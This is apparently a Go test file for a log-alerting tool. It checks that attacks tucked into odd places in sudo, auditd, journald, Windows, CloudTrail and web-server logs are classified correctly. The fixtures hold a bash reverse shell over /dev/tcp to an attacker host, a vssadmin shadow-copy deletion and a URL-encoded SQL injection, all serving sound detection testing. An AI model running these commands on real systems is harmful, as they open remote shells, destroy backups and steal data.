package alert_test

import (
	"fmt"
	"strings"
	"testing"
)

// Each log is of a format that is understood, and has its attack in an unusual place.
func TestAnAttackInAnUnusualPlace(t *testing.T) {
	const (
		shell     = "bash -i >& /dev/tcp/" + attacker + "/4444 0>&1"
		shadows   = "vssadmin delete shadows /all /quiet"
		injection = "1%27%20UNION%20SELECT%20a,b%20FROM%20users--"
		trail     = `{"eventTime":"2026-03-03T10:00:00Z","awsRegion":"eu-west-1",`
	)
	arguments := fmt.Sprintf(`argc=3 a0="bash" a1="-c" a2=%X`, shell)
	quiet, access := quoted(strings.TrimSpace(login(1, attacker))), strings.TrimSpace(request(attacker, "/search", 200))
	for name, c := range map[string]struct{ log, want string }{
		"a logged body":        {access + ` "q=` + injection + `"`, "sql_injection"},
		"a cookie":             {"#Fields: c-ip cs-method cs-uri-stem cs(Cookie) sc-status\n" + attacker + " GET / a=1;+id=" + injection + " 200", "sql_injection"},
		"an ordinary cookie":   {"#Fields: c-ip cs-method cs-uri-stem cs(Cookie) sc-status\n" + attacker + " GET / a=%7B1%7D;id=7;+ls=1 200", "low:"},
		"nginx's error log":    {`2026/03/03 10:00:00 [error] 1#1: *1 upstream timed out, client: ` + attacker + `, server: a, request: "GET /s?id=` + injection + ` HTTP/1.1"`, "sql_injection"},
		"sudo, continued":      {syslog(1, "web-1", "sudo: ann : (command continued) "+shell), "reverse_shell"},
		"sudo's JSON":          {syslog(1, "web-1", `sudo: @cee:{"sudo":{"accept":{"submituser":"ann","runargv":["bash","-c","`+shell+`"]}}}`), "reverse_shell"},
		"pkexec":               {syslog(1, "web-1", "pkexec[7]: ann: Executing command [USER=root] [COMMAND="+shell+"]"), "reverse_shell"},
		"audit in the journal": {syslog(1, "web-1", "audit: EXECVE "+arguments), "reverse_shell"},
		"audit in the kernel":  {syslog(1, "web-1", "kernel: [  12.3] audit: type=1309 audit(1772532000.1:7): "+arguments), "reverse_shell"},
		"typed at a terminal":  {fmt.Sprintf("type=TTY msg=audit(1772532000.1:7): tty pid=1 uid=0 data=%X", shell), "reverse_shell"},
		"structured data":      {`<38>1 2026-03-03T10:00:00Z web-1 app 7 - [x@1 cmd="` + shell + `"] ran`, "reverse_shell"},
		"Splunk's field names": {`{"EventCode":4688,"LogName":"WinEventLog:Security","New_Process_Name":"v.exe","Process_Command_Line":"` + shadows + `"}`, "recovery_destroyed"},
		"Splunk's CloudTrail":  {trail + `"eventSource":"iam.amazonaws.com","eventName":"DeactivateMFADevice","errorCode":"success"}`, "factor_reset"},
		"beside the records":   {`{"events":[{"time":1772532000,"message":` + quiet + `}],"last":{"time":1772532000,"message":` + quoted(request(attacker, "/s?id="+injection, 200)) + `}}`, "inconclusive"},
		"in a second list":     {`{"events":[{"time":1772532000,"message":` + quiet + `}],"history":["` + shell + `"]}`, "reverse_shell"},

		"audit lines joined":     {"type=SYSCALL msg=audit(1772532000.1:7): pid=7 type=EXECVE msg=audit(1772532000.1:7): " + arguments, "inconclusive"},
		"past the last field":    {"type=EXECVE msg=audit(1772532000.1:7): " + strings.Repeat(`a0="x" `, 16384) + arguments, "inconclusive"},
		"a message left out":     {`{"__REALTIME_TIMESTAMP":"1772532000000000","SYSLOG_IDENTIFIER":"sudo","MESSAGE":null}`, "inconclusive"},
		"a call by another name": {trail + `"event_name":"StopLogging"}`, "inconclusive"},
		"a service in German":    {`{"Id":7045,"LogName":"System","Message":"Dienstdateiname:  cmd /c ` + shadows + `"}`, "inconclusive"},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			if got := outline(newBench(t).files(c.log + "\n")); !strings.Contains(got, c.want) || strings.HasPrefix(got, "low") != (c.want == "low:") {
				t.Errorf("got %s, want %s", got, c.want)
			}
		})
	}
}
